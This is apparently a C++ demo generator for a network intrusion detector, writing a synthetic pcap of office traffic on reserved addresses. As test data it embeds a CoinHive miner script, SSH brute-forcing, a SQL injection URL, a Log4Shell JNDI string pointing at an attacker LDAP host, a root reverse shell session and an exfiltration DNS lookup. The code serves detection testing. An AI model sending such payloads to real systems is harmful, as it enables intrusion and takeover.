// Writes the demo capture: a few minutes of a small office, in which some things happen that the starter
// rules know. All addresses are private or reserved for documentation, and nothing is sent anywhere.

#include <fmt/core.h>

#include <cstdio>
#include <random>

#include "support/traffic.h"
#include "weir/base/text.h"

namespace weir::test {
namespace {

using namespace std::chrono_literals;

std::string dns_query(std::string_view name) {
  std::string message = unhex("1234 0100 0001 0000 0000 0000");
  for (const std::string_view label : split(name, '.'))
    message.append(big_endian(label.size(), 1)).append(label);
  return message + unhex("00 0001 0001");
}

std::string request(std::string_view host, std::string_view target, std::string_view agent = "Mozilla/5.0") {
  return fmt::format("GET {} HTTP/1.1\r\nHost: {}\r\nUser-Agent: {}\r\nAccept-Encoding: gzip\r\n\r\n", target,
                     host, agent);
}

std::string gzip_response(std::string_view page) {
  const std::string body = gzip(page);
  return fmt::format(
      "HTTP/1.1 200 OK\r\nContent-Type: text/html\r\nContent-Encoding: gzip\r\nContent-Length: {}\r\n\r\n{}",
      body.size(), body);
}

std::string news_page(std::minstd_rand& random, std::string_view script = {}) {
  std::string page = "<!doctype html>\n<html><head><title>Harbour News</title></head><body>\n";
  for (size_t stories = 100 + random() % 300; stories != 0; --stories) {
    page += fmt::format(
        "<article class=\"story story-teaser\"><a class=\"story-link\" href=\"/stories/{}\">Tide table for "
        "berth {}"
        "</a><p class=\"story-summary\">Arrivals, departures and the weather in the outer "
        "harbour.</p></article>\n",
        random() % 100'000, random() % 40);
    if (stories == 50) page += script;
  }
  return page + "</body></html>\n";
}

void browse(Traffic& traffic, std::minstd_rand& random, int visits) {
  for (int visit = 0; visit < visits; ++visit) {
    const std::string client = fmt::format("192.168.1.{}:{}", 10 + random() % 12, 32768 + random() % 28000);
    const unsigned site = 1 + random() % 9;
    const std::string host = fmt::format("news{}.example", site);
    traffic.udp(client, "192.168.1.1:53", dns_query(host));
    Connection(traffic, client, fmt::format("203.0.113.{}:80", site))
        .connect()
        .client(request(host, "/"))
        .server(gzip_response(news_page(random)))
        .close();
    traffic.wait(std::chrono::milliseconds(random() % 8000));
  }
}

Traffic office() {
  Traffic traffic;
  std::minstd_rand random(1);
  browse(traffic, random, 30);

  // The script is inside a gzip page, whose segments also arrive out of order.
  Connection(traffic, "192.168.1.14:50312", "203.0.113.66:80")
      .connect()
      .client(request("free-films.example", "/watch"))
      .server(gzip_response(
                  news_page(random, "<script>var m = new CoinHive.Anonymous('demo'); m.start();</script>")),
              {.size = 500, .order = Order::shuffled})
      .close();
  browse(traffic, random, 20);

  for (int attempt = 0; attempt < 25; ++attempt) {
    Connection(traffic, fmt::format("198.51.100.23:{}", 41000 + attempt), "192.168.1.2:22").connect().reset();
    traffic.wait(700ms);
  }
  Connection(traffic, "198.51.100.23:42001", "192.168.1.2:8080")
      .connect()
      .client(request("shop.example", "/item?id=1%20UNION%20SELECT%20password%20FROM%20users", "sqlmap/1.7"))
      .server("HTTP/1.1 500 Internal Server Error\r\nContent-Length: 0\r\n\r\n")
      .client(request("shop.example", "/", "${jndi:ldap://198.51.100.23/a}"))
      .server("HTTP/1.1 200 OK\r\nContent-Length: 2\r\n\r\nok")
      .close();
  // A reverse shell, whose answer comes three bytes to a segment.
  Connection(traffic, "192.168.1.2:51777", "198.51.100.23:4444")
      .connect()
      .server("id\n")
      .client("uid=0(root) gid=0(root) groups=0(root)\n", {.size = 3})
      .close();
  traffic.udp("192.168.1.2:53211", "192.168.1.1:53", dns_query("exfiltration.onion"));
  browse(traffic, random, 20);
  return traffic;
}

}  // namespace
}  // namespace weir::test

int main(int argc, char** argv) try {
  if (argc != 2) {
    std::fputs("usage: weir-demo OUTPUT.pcap\n", stderr);
    return 2;
  }
  weir::test::office().write_pcap(argv[1]);
  return 0;
} catch (const std::exception& error) {
  std::fprintf(stderr, "weir-demo: %s\n", error.what());
  return 1;
}
